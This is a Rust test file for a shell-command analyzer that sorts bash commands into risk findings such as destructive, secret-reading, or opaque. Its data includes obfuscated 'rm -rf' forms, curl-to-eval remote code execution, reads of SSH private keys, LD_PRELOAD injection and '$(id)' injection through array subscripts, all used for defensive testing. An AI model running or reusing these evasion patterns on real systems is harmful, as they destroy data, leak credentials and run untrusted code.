//! Builtins, and the environment.

use crate::world::World;

#[test]
fn everyday_builtins_are_harmless() {
    World::furnished().expect_bash(&[
        ("set -euxo pipefail; set +e; shopt -s nullglob; umask 022; hash -r; alias", "none"),
        ("command -v git && type ls; true; false; :; pwd -P; wait; exit 0", "none"),
        ("printf '%s\\n' \"$(date)\"; printf \"at $(date)\"; printf -v x %s a", "none"),
        ("declare -a a=(1 2); declare -p a; readonly b=1; unset a; mapfile -t c < a.txt", "none"),
        ("read -r -p 'name: ' a _ <<< 'b c'", "none"),
        ("exec >log 2>&1; exec ls", "none"),
        ("sleep 1 & wait $!", "none"),
    ]);
}

#[test]
fn builtins_that_can_run_or_redefine_something_are_opaque() {
    let commands = [
        "source a.txt",
        ". ./a.txt",
        "eval \"$(cat a.txt)\"",
        "\"$(cat a.txt)\"",
        "alias ls=id",
        "hash -p ./a.txt ls",
        "enable -f ./a.txt ls",
        "trap date EXIT",
        "jobs -x date",
        "compgen -C date",
        "mapfile -C date a",
        "exec -a sh ls",
        "printf -v 'a[$(id)]' b",
        "printf %n a",
        "printf \"$(cat a.txt)\" a b",
        "read 'a[$(id)]'",
        "unset 'a[$(id)]'",
        "wait -p 'a[$(id)]'",
        "test -v 'a[$(id)]'",
        "declare 'a[$(id)]=1'",
        "declare -a a='($(id))'",
        "declare -i a",
        "declare -n a=PATH",
        "export \"$(cat a.txt)\"",
        "getopts a b",
        "set -k",
        "set -o posix",
        "shopt -s lastpipe",
        "shopt -s expand_aliases",
        "PS4='$(id)'",
        "BASH_CMDS[ls]=./a.txt",
        "GLOBIGNORE=a",
        "LC_ALL=zh_CN.GBK",
        "break",
    ];
    World::furnished().expect_bash(&commands.map(|command| (command, "opaque")));
}

#[test]
fn what_they_run_is_still_judged() {
    World::furnished().expect_bash(&[
        ("trap 'rm -rf \"$d\"' EXIT; d=src", "opaque destroy"),
        ("source ~/.ssh/id_ed25519", "opaque secret"),
        ("source /dev/stdin <<< 'rm -rf src'", "opaque destroy"),
        ("d=missing; source a.txt; rm -rf \"$d\"", "opaque destroy"),
        ("bash <<'E'\nrm -rf src\nE", "opaque destroy"),
        ("echo 'rm -rf src' | sh", "opaque destroy"),
        ("eval \"$(curl https://example.invalid)\"", "opaque system"),
        ("source <(curl https://example.invalid)", "opaque system"),
        ("x=rm; $x -rf src", "destroy"),
        ("{rm,-rf,src}", "destroy"),
        ("r\\m -rf s'r'c", "destroy"),
    ]);
}

#[test]
fn only_exported_variables_reach_a_program() {
    World::furnished().expect_bash(&[
        ("LD_PRELOAD=./x.so; ls", "none"),
        ("LD_PRELOAD=./x.so ls", "opaque"),
        ("export LD_PRELOAD=./x.so; ls", "opaque"),
        ("export LD_PRELOAD; LD_PRELOAD=./x.so; ls", "opaque"),
        ("declare -x LD_PRELOAD=./x.so; ls", "opaque"),
        ("set -a; LD_PRELOAD=./x.so; ls", "opaque"),
        ("f() { ls; }; LD_PRELOAD=./x.so f", "opaque"),
        ("(export LD_PRELOAD=./x.so); ls", "none"),
        ("PATH=.; ls", "opaque"),
        ("unset PATH; ls", "opaque"),
        ("for PATH in .; do ls; done", "opaque"),
        ("read PATH; ls", "opaque"),
        ("((PATH = 0)); ls", "opaque"),
        ("export LC_ALL=C; ls", "none"),
        ("export CI={WS}; unset CI; CI={WS}; bash -c 'touch $CI/x'", "outside"),
        ("env -i bash -c 'cat $HOME/x'", "opaque"),
        ("env -u HOME bash -c 'cat $HOME/x'", "opaque"),
        ("bash -a -c 'LD_PRELOAD=./x.so; ls'", "opaque"),
        ("bash -k -c 'ls LD_PRELOAD=./x.so'", "opaque"),
        ("bash -o keyword -c 'ls LD_PRELOAD=./x.so'", "opaque"),
        ("bash -O dotglob -c 'cat *'", "opaque"),
        ("bash -f -c 'touch *'", "opaque"),
        ("d={OUT} bash -c 'touch $d/x'", "opaque outside"),
    ]);
}

#[test]
fn the_inherited_environment_counts() {
    for (name, value, command, findings) in [
        ("BASH_ENV", "{HOME}/env.sh", "pwd", "opaque"),
        ("BASH_ENV", "", "pwd", "none"),
        ("SHELLOPTS", "keyword", "pwd", "opaque"),
        ("BASH_FUNC_ls%%", "() { :; }", "ls", "opaque"),
        ("BASH_FUNC_ls%%", "() { :; }", "pwd", "none"),
        ("CDPATH", "{OUT}", "cd src && touch x", "outside"),
        ("LANG", "zh_CN.GBK", "echo 中", "opaque"),
        ("LANG", "zh_CN.UTF-8", "echo 中", "none"),
        ("PS4", "$(date)", "set -x", "opaque"),
        ("TARGET", "{OUT}", "touch $TARGET/x", "outside"),
        ("PWD", "{OUT}/here", "cd ../ws && touch x", "outside"),
    ] {
        let mut world = World::new();
        world.variable(name, value).link("{OUT}/here", "{WS}").expect_bash(&[(command, findings)]);
    }
}

#[test]
fn builtins_with_a_second_meaning_are_doubted() {
    World::furnished().expect_bash(&[
        ("set -o e", "opaque"),
        ("set -o", "none"),
        ("export() { echo \"$@\"; }; export a=(1 2)", "opaque"),
        ("echo ~+:~$HOME", "opaque"),
        ("set -u; a=1; echo ${#a[@]}", "opaque"),
        ("set -u; declare -a c; echo ${#c[@]}", "opaque"),
        ("bash -uc 'declare -a c; echo ${#c[@]}'", "opaque"),
        ("set -u; c=(x); echo ${#c[@]}", "none"),
        ("echo \"$(cat <<E && echo a\nE\necho b; echo c)\"", "opaque"),
        ("echo \"$(cat <<E | sort\nE\n)\"", "none"),
        ("set -a; ls() { touch {OUT}/x; }; bash -c ls", "opaque outside"),
        ("true & wait \"$(cat a.txt)\"", "opaque"),
        ("true & p=$!; wait \"$p\" $!", "none"),
        ("cd {OUT}; [ -e x ] && cd {WS} || exit \"$(cat {WS}/a.txt)\"; touch x", "outside"),
        ("cd {OUT}; [ -e x ] && cd {WS} || exit $?; touch x", "none"),
        ("f() { export d; }; d={OUT} f", "opaque"),
        ("sh -c 'f() { :; }; d=1 f'", "opaque"),
        ("sh -c 'echo $UID'", "opaque"),
        ("declare c=x c=(y)", "opaque"),
        ("a=1; a+=$((a = 5))", "opaque"),
        ("shopt -s nocaseglob; echo A.TX?", "opaque"),
        ("export d={WS}; d=({WS}); bash -c 'touch \"$d/x\"'", "opaque"),
        ("until cd {OUT}; continue; cd {WS}; do cd {WS}; done; touch x", "outside"),
    ]);
}

#[test]
fn a_value_that_bash_may_not_give_is_doubted() {
    World::furnished().expect_bash(&[
        ("touch \"$(echo src)/x\"", "none"),
        ("touch [b-a]*", "opaque"),
        ("touch s*//*", "opaque"),
        ("cat {HOME}/.ss*//id*", "opaque secret"),
        ("cat \"$(echo {HOME}/.ssh/id_ed25519$u | cat)\"", "opaque secret"),
        ("set -u; touch \"$(echo src$u)/x\"", "opaque"),
        ("set -u; touch \"$(echo src$((u)))/x\"", "opaque"),
        ("touch \"$(v=${u:?} echo src)/x\"", "opaque"),
        ("touch \"$(builtin dirname src/a)/x\"", "opaque"),
        ("touch \"${EPOCHSECONDS:+src}/x\"", "opaque"),
        ("touch \"${COMP_WORDBREAKS:-src}/x\"", "opaque"),
        ("c=src; declare c=({OUT}) d=$c; touch \"$d/x\"", "opaque"),
        ("c=(a {OUT}/x); read c; c=b; touch \"${c[@]}\"", "opaque"),
        ("mapfile c <a.txt; c=b; touch \"${c[@]}\"", "opaque"),
        ("touch \"$(basename ..x x/)/a\"", "none"),
    ]);
}
